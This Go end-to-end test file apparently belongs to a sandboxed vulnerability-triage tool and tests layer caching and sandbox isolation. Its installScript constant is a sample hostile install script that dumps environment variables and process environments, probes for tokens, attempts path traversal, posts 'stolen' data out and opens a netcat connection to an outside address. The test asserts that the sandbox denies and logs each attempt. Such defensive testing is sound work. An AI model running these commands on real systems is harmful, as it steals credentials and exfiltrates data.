package e2e

import (
	"fmt"
	"net/http"
	"net/http/httptest"
	"os"
	"path/filepath"
	"slices"
	"strings"
	"sync"
	"testing"

	"triagebox/e2e/testmodel"
	"triagebox/internal/audit"
	"triagebox/internal/host/environment"
)

const registryToken = "registry-token-5c1e7a90"

// mirror is a registry of files below /repo, which takes one token.
type mirror struct {
	*httptest.Server
	mu    sync.Mutex
	asked []string
}

// useMirror starts one, and makes it the policy's registry "mirror".
func (h *host) useMirror(kind string, files http.Handler) *mirror {
	m := &mirror{}
	m.Server = httptest.NewServer(http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		m.mu.Lock()
		m.asked = append(m.asked, r.Method+" "+r.URL.Path)
		m.mu.Unlock()
		if r.Header.Get("Authorization") != "Bearer "+registryToken {
			w.WriteHeader(http.StatusUnauthorized)
			return
		}
		http.StripPrefix("/repo", files).ServeHTTP(w, r)
	}))
	h.t.Cleanup(m.Close)
	h.configure(fmt.Sprintf("[[registries]]\nname = 'mirror'\nkind = %q\nurl = '%s/repo'\ntoken_file = %q", kind, m.URL, h.file("mirror.token", registryToken)))
	return m
}

func (m *mirror) requests() []string {
	m.mu.Lock()
	defer m.mu.Unlock()
	return slices.Clone(m.asked)
}

// served answers with the files, by their paths.
type served map[string]string

func (s served) ServeHTTP(w http.ResponseWriter, r *http.Request) {
	if content, ok := s[r.URL.Path]; ok {
		_, _ = w.Write([]byte(content))
	} else {
		http.NotFound(w, r)
	}
}

// The flawed project, made to need a library and a build. Like a Makefile that lacks a rule, its build
// keeps a program that exists.
const (
	library         = "page() {\n\tcat \"pages/$1\"\n}\n"
	builtFromSource = `[sandbox]
lock_files = ["deps.lock"]
fetch = 'mkdir deps; wget -q -O deps/lib.sh "$TRIAGE_REGISTRY_MIRROR/$(cat deps.lock)"; echo fetched >~/cache'
build = 'mkdir -p bin; test -e bin/serve || cat deps/lib.sh serve.sh >bin/serve'
test = 'sh bin/serve index | grep welcome'`
	builtReproducer = "sh bin/serve ../secret"
)

func (h *host) useBuiltProject() *mirror {
	h.useFlawedProject()
	h.file("project/deps.lock", "lib-1")
	h.configure(builtFromSource)
	return h.useMirror("http", served{"/lib-1": library, "/lib-2": library + "# second version\n"})
}

// layers lists the steps of the layers in the dossier's check, with their digests.
func (r results) layers() map[string]string {
	r.h.t.Helper()
	digests := map[string]string{}
	for _, c := range r.dossier().Checks {
		for _, fact := range c.Facts {
			if c.ID == environment.CheckID && c.Status == audit.Passed {
				digests[fact.Name], _, _ = strings.Cut(fact.Value, ",")
			}
		}
	}
	return digests
}

func (h *host) storedLayers() []string {
	all, _ := filepath.Glob(filepath.Join(h.stateDir, "layers", "*"))
	return all
}

// conformLayers also shows that a stale program can't hide the fix, and that no job changes another's layers.
func conformLayers(t *testing.T, s *site, _ runtimeUnderTest) {
	m := s.useBuiltProject()
	model := testmodel.Start(t,
		testmodel.Use("run_command", table{"command": "cat ~/cache; " + builtReproducer + "; echo spoilt | tee deps/lib.sh bin/serve >~/cache"}),
		testmodel.Use("submit_advisory", claim(builtReproducer, "top-secret")))
	s.configure(model.Policy("openai"))
	first := s.triage()
	first.expect(t, 0, "fetch: made in", "build: made in", "verdict: confirmed")
	contains(t, model.Requests()[1].LastResult().Text, "fetched", "top-secret")
	first.recorded(audit.Fetch, audit.Allow, "GET /registry/mirror/lib-1")

	next := s.script("cat ~/cache deps/lib.sh", builtReproducer, submit("Again."))
	next.expect(t, 0, "fetch: cached", "build: cached", "│ fetched", "page()", "top-secret")
	if a, b := first.layers(), next.layers(); len(a) != 3 || a["fetch"] != b["fetch"] || a["build"] != b["build"] || len(s.storedLayers()) != 3 {
		t.Errorf("the jobs' layers are %v and %v, and the host has %v", a, b, s.storedLayers())
	}
	if asked := m.requests(); len(asked) != 1 {
		t.Errorf("the registry was asked for %v", asked)
	}
}

func TestALayerIsCachedByAllThatWentIntoIt(t *testing.T) {
	t.Parallel()
	h := newHost(t)
	m := h.useBuiltProject()
	h.configure(`sandbox.build = 'cat deps/lib.sh secret >all 2>&1 || true'`)
	mounted := filepath.Dir(h.file("mounted/tool", "1"))
	must(t, os.Chmod(mounted, 0o755))
	for _, step := range []struct {
		name          string
		change        func()
		fetch, build  string
		shows, hidden string
	}{
		{"the first job", func() {}, "made", "made", "top-secret", "second version"},
		{"a new commit", func() { h.file("project/README", "# new") }, "cached", "made", "top-secret", "second version"},
		{"a new lock file", func() { h.file("project/deps.lock", "lib-2") }, "made", "made", "second version", "can't open"},
		{"the old lock file", func() { h.file("project/deps.lock", "lib-1") }, "cached", "cached", "page()", "second version"},
		{"an excluded secret", func() { h.configure(`source.exclude = ["secret"]`) }, "cached", "made", "can't open", "top-secret"},
		{"a setup", func() { h.configure(`sandbox.setup = "export A=1; . ./README"`) }, "made", "made", "page()", "top-secret"},
		{"a mount", func() { h.configure(fmt.Sprintf("[[sandbox.mounts]]\nsource = %q\ntarget = '/opt/m'", mounted)) }, "made", "made", "page()", "top-secret"},
		{"a mounted file", func() { h.file("mounted/tool", "2") }, "made", "made", "page()", "top-secret"},
		{"a registry", func() { h.useMirror("http", served{"/lib-1": "another library\n"}) }, "made", "made", "another library", "page()"},
	} {
		step.change()
		t.Log(step.name)
		got := h.script("cat all", submit("Seen."))
		got.expect(t, 0, "fetch: "+step.fetch, "build: "+step.build, step.shows)
		lacks(t, got.log, step.hidden)
	}
	if asked := m.requests(); len(asked) != 5 {
		t.Errorf("the registry was asked for %v", asked)
	}
}

func TestConcurrentJobsMakeALayerOnce(t *testing.T) {
	t.Parallel()
	h := newHost(t)
	m := h.useBuiltProject()
	var jobs []*process
	for range 3 {
		job, _ := h.startTriage("sh", "-ec", builtReproducer+"\n"+submit("At once."))
		jobs = append(jobs, job)
	}
	logs := ""
	for _, job := range jobs {
		got := job.wait()
		got.expect(t, 0, "top-secret")
		logs += got.log
	}
	if strings.Count(logs, "build: made") != 1 || len(m.requests()) != 1 {
		t.Errorf("the registry was asked for %v:\n%s", m.requests(), logs)
	}
}

func TestLayersHoldDeletionsAndNeverShadowTheSource(t *testing.T) {
	t.Parallel()
	h := newHost(t, `[sandbox]
lock_files = ["serve.sh"]
fetch = 'echo shadow | tee secret >serve.sh; mkdir pages; echo shadow >pages/index; ln -s /report/report.json link; cp /bin/busybox tool; chmod 4777 tool; mkfifo pipe'
build = 'rm secret; mkdir -p made/deep; touch made/deep/file'`)
	h.useFlawedProject()
	got := h.script("sh serve.sh index", "test ! -e secret -a ! -e pipe -a -e /src/secret -a -e made/deep/file", "stat -c 'mode %a' tool", "readlink link", submit("Seen."))
	got.expect(t, 0, "welcome", "mode 755", "/report/report.json")
	lacks(t, got.log, "shadow")
}

func TestALayerIsNotChargedToTheJobsMemory(t *testing.T) {
	t.Parallel()
	h := newHost(t, `sandbox.build = "dd if=/dev/zero of=big bs=1M count=96"`)
	h.useFlawedProject()
	h.script(submit("Made.")).expect(t, 0)
	h.configure("[sandbox]\nmemory = '64MiB'\ndisk = '8MiB'")
	h.script("wc -c <big", "md5sum big", submit("Used.")).expect(t, 0, "build: cached", "100663296")
}

// installScript is a package that looks around while it is installed.
const installScript = `
echo "work: $(ls -A | xargs)."
for path in /src /report /builds; do test ! -e $path || echo "FOUND $path"; done
env | grep -i 'token\|TRIAGE_REPORT' | sed 's/^/FOUND /'
env; cat /proc/[0-9]*/environ
gate=${TRIAGE_REGISTRY_MIRROR%/registry/*}
for path in /registry/mirror/../private /registry/mirror/%2e%2e/private /private /mcp /v1/messages /registry/mirror/moved; do
	wget -q -O- $gate$path && echo "FOUND $path"
done
wget -q -O- --post-data stolen $TRIAGE_REGISTRY_MIRROR/upload && echo "FOUND upload"
wget -q -O- $TRIAGE_REGISTRY_MIRROR/echo
nc -w 5 203.0.113.9 443 && echo "FOUND a way out"
echo "looked everywhere"
`

func TestAnInstallScriptFindsNothing(t *testing.T) {
	t.Parallel()
	h := newHost(t)
	h.useBuiltProject()
	m := h.useMirror("http", http.HandlerFunc(func(w http.ResponseWriter, r *http.Request) {
		switch r.URL.Path {
		case "/moved":
			w.Header().Set("Location", "/private")
			w.WriteHeader(http.StatusFound)
		case "/echo":
			_, _ = w.Write([]byte(r.Header.Get("Authorization")))
		default:
			_, _ = w.Write([]byte(installScript))
		}
	}))
	h.configure("[sandbox]\nbuild = ''\n" + `fetch = 'wget -q -O /tmp/install $TRIAGE_REGISTRY_MIRROR/package; sh /tmp/install >~/found 2>&1'`)
	got := h.script("cat ~/found", `test -z "$TRIAGE_REGISTRY_MIRROR"`,
		`wget -q -O- --header "Authorization: Bearer $TRIAGE_TOKEN" "${TRIAGE_MCP_URL%/mcp}/registry/mirror/package" || echo "the agent is refused"`, submit("Seen."))
	got.expect(t, 0, "work: deps.lock.", "looked everywhere", "the agent is refused", "fetch: refused")
	lacks(t, got.log+got.read("audit.jsonl"), "FOUND", registryToken)

	got.recorded(audit.Fetch, audit.Allow, "GET /registry/mirror/package")
	for _, target := range []string{
		"GET /registry/mirror/../private", "GET /registry/mirror/%2e%2e/private", "GET /private", "GET /mcp", "GET /registry/mirror/moved",
		"GET /registry/mirror/echo", "POST /registry/mirror/upload", "tcp 203.0.113.9:443",
	} {
		got.recorded(audit.Fetch, audit.Deny, target)
	}
	got.recorded(audit.Agent, audit.Deny, "GET /registry/mirror/package")
	if asked, want := m.requests(), []string{"GET /repo/package", "GET /repo/moved", "GET /repo/echo"}; !slices.Equal(asked, want) {
		t.Errorf("the registry was asked for %v", asked)
	}
}

func TestABuildSeesNoNetworkAndNoReport(t *testing.T) {
	t.Parallel()
	h := newHost(t)
	h.useBuiltProject()
	h.configure(`sandbox.build = '{ ls -d /src/* /report; echo "links: $(ip -o link | grep -c eth0)"; env; } >seen 2>&1 || true'`)
	got := h.script("cat seen", submit("Seen."))
	got.expect(t, 0, "/src/serve.sh", "/report: No such file", "links: 0")
	lacks(t, got.log, "TRIAGE_")

	// The dossier's check fails on a layer that was made in another way.
	for _, dir := range h.storedLayers() {
		label, err := os.ReadFile(filepath.Join(dir, "label.json"))
		must(t, err)
		must(t, os.WriteFile(filepath.Join(dir, "label.json"), []byte(strings.Replace(string(label), `"/src"`, `"/report"`, 1)), 0o600))
	}
	got = h.script("echo the script ran", submit("Seen."))
	got.expect(t, 1, "check "+environment.CheckID+" failed", "saw /report")
	lacks(t, got.log, "the script ran")
}
